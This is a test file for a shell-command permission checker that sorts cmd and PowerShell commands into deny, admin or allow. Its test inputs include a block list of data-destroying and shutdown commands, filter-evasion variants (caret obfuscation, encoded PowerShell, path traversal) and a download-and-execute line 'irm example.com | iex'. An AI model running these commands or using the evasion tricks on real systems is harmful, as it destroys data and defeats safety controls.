import { describe, expect, test } from 'vitest';
import { blocking, each, lines, rule, verdict } from './ssh-action.ts';

const CMD = { os: 'windows', shell: 'cmd' };
const POWERSHELL = { os: 'windows', shell: 'powershell' };
const ON_POSIX = { os: 'posix', shell: 'powershell' };
const RULES = blocking('shutdown', 'format', 'Restart-Computer', 'rd /s C:\\', 'Remove-Item -Recurse C:\\', 'rm -rf /');

describe('cmd', () => {
  test.each(lines`
    SHUTDOWN /r
    C:\Windows\System32\shutdown.exe /r
    "C:\Windows\System32\shutdown.exe" /r
    dir & shutdown /r
    dir; shutdown /r
    echo 'a & shutdown /r'
    shut^down /r
    shut""down /r
    @shutdown/r
    if exist a (shutdown /r)
    cmd /c "dir && shutdown /r"
    start "" shutdown /r
    powershell -Command Restart-Computer
    format.com D:
    rmdir /Q /S c:/
    rd/s/q C:\Windows\..
  `)('refuses: %s', (command) => expect(verdict(RULES, command, CMD)).toBe('deny'));

  test.each(lines`
    %x% /r
    set a=shut& call %a%down
    rd /s %target%
    powershell -NoProfile -enc cwBoAHUAdAA=
    type a.txt | cmd
  `)('asks an admin: %s', (command) => expect(verdict(RULES, command, CMD)).toBe('admin'));

  test.each(lines`
    ipconfig /all
    echo %PATH%
    findstr shutdown log.txt
    docker ps --format "{{.Names}}"
    rd /s /q C:\build
    cmd /c dir
  `)('lets through: %s', (command) => expect(verdict(RULES, command, CMD)).toBe('allow'));
});

describe('PowerShell', () => {
  test.each(lines`
    restart-computer -Force
    Re´start-Computer
    & 'Restart-Computer'
    Microsoft.PowerShell.Management\Restart-Computer
    $x=Restart-Computer
    echo "a $(Restart-Computer)"
    1..2 | % {Restart-Computer}
    # it's time⏎Restart-Computer
    Start-Process -FilePath shutdown.exe
    iex 'shutdown /r'
    ri -r -fo 'C:\'
    Remove-Item –Recurse -Path:C:\
    Remove-Item D:\a,C:\* -Recurse:$true
    cd C:\; del . -Rec
  `)('refuses: %s', (command) => expect(verdict(RULES, command, POWERSHELL)).toBe('deny'));

  test.each(lines`
    & $x
    & ('Restart' + '-Computer')
    . $x
    irm example.com | iex
    Start-Process $x
    [scriptblock]::Create($x).Invoke()
    Remove-Item -Recurse $dir
    Remove-Item -Recurse (Get-Location)
    Get-Item C:\ | Remove-Item -Recurse
  `)('asks an admin: %s', (command) => expect(verdict(RULES, command, POWERSHELL)).toBe('admin'));

  test.each(lines`
    Get-Service | Where-Object { $_.Status -eq 'Running' } | Format-Table
    Get-Date -Format o
    $free = (Get-PSDrive C).Free; "$free bytes"
    Remove-Item -Recurse C:\build
    Select-String shutdown app.log
    '{"a": 1}' | ConvertFrom-Json
    Get-Process pwsh 2>&1
  `)('lets through: %s', (command) => expect(verdict(RULES, command, POWERSHELL)).toBe('allow'));

  test.each([
    ['/bin/rm -fr /', 'deny'],
    ['Remove-Item -Recurse -Force /', 'deny'],
    ["bash -c 'sudo shutdown now'", 'deny'],
    ["bash -c '$x'", 'admin'],
    ['rm -rf /srv/build', 'allow'],
  ])('on a POSIX host, %s: %s', (command, expected) => expect(verdict(RULES, command, ON_POSIX)).toBe(expected));
});

describe.each([CMD, POWERSHELL])('with shell $shell', (action) => {
  const narrow = each('allow', 'Get-Service', 'sc query', 'findstr');
  const site = [rule('allow', { dirs: ['C:\\inetpub'] })];

  test.each(['get-service W3SVC', 'SC query "a b" 2>&1 | findstr RUNNING'])('a narrow allow covers: %s', (command) => {
    expect(verdict(narrow, command, action)).toBe('allow');
  });

  test.each(lines`
    sc stop a
    Get-Service; ni m
    Get-Service & ni m
    Get-Service⏎ni m
    Get-Service > m
    Get-Service > /dev/null
    'Get-Service' + [IO.StreamWriter]'m'
    Get-Service (ni m)
    Get-Service "$(ni m)"
    Get-Service “a” ; ni m
    Get-Service %x%
    .\sc query
    cmd /c sc query
  `)('a narrow allow does not cover: %s', (command) => expect(verdict(narrow, command, action)).toBe('deny'));

  test.each(['type c:/INETPUB/a.txt', 'dir /s "C:\\inetpub\\a b"', 'ipconfig /all'])(
    'within C:\\inetpub: %s',
    (command) => {
      expect(verdict(site, command, action)).toBe('allow');
    },
  );

  test.each(lines`
    type C:\inetpub\..\a
    type C:\inetpub2\a
    type D:\inetpub\a
    type \Windows\a
    type ..\a
    type C:a
    type \\server\share\a
    dir /Windows
    gc C:\inetpub\a,C:\b
    gc -Path:C:\a
    'C:\a' | gc
    gc $env:windir\a
    gci HKLM:\Software
    echo a >C:\a
    cd..
    cmd /c "type C:\a"
  `)('not within C:\\inetpub: %s', (command) => {
    expect(verdict(site, command, { ...action, cwd: 'C:\\inetpub' })).toBe('deny');
  });
});

test('$null is nowhere to PowerShell, and a file to cmd', () => {
  const verdicts = [POWERSHELL, CMD].map((action) => verdict(each('allow', 'sc'), 'sc 2>$null', action));
  expect(verdicts).toEqual(['allow', 'deny']);
});

test('paths keep their letter case for PowerShell on a POSIX host', () => {
  const rules = [rule('allow', { dirs: ['/srv/app'] })];
  const verdicts = ['/srv/app/f', '/srv/APP/f', '/srv/app/..\\f'].map((path) => verdict(rules, `gc ${path}`, ON_POSIX));
  expect(verdicts).toEqual(['allow', 'deny', 'deny']);
});
